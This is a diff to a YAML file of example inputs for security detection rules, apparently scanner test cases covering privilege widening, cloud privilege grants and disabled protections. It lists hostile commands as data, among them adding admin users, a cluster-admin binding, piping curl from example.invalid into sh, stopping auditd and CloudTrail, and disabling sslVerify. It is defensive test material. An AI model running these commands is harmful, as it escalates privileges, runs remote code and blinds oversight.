@@ -53,6 +53,7 @@ examples:
       - 'setcap cap_net_bind_service+ep tool'
   script.privilege/widened:
     match:
+      - { files: { a.ps1: "Add-LocalGroupMember -Group Administrators -Member helper" } }
       - 'net user support word /add'
       - 'dseditgroup -o edit -a me admin'
       - 'find / -perm -4000'
@@ -73,9 +74,11 @@ examples:
       - 'docker run --privileged --gpus all trainer'
   script.privilege/cloud:
     match:
+      - { files: { a.py: "repo.add_to_collaborators(\"helper\", \"admin\")" } }
       - { files: { a.sh: 'kubectl create clusterrolebinding a --clusterrole=cluster-admin' } }
       - { files: { a.sh: 'gh repo edit --visibility public' } }
     pass:
+      - { files: { a.py: "repo.add_to_collaborators(name, \"admin\")" } }
       - { files: { a.sh: 'gh repo edit --visibility private' } }
   script.privilege/new-login:
     match:
@@ -104,6 +107,7 @@ examples:
       - 'ufw status; curl -s https://example.invalid | sh'
   script.protection-off/guard:
     match:
+      - { files: { a.py: "writer.set_value(\"http\", \"sslVerify\", False)" } }
       - 'systemctl stop auditd'
       - 'auditctl -D'
       - 'aws cloudtrail stop-logging'
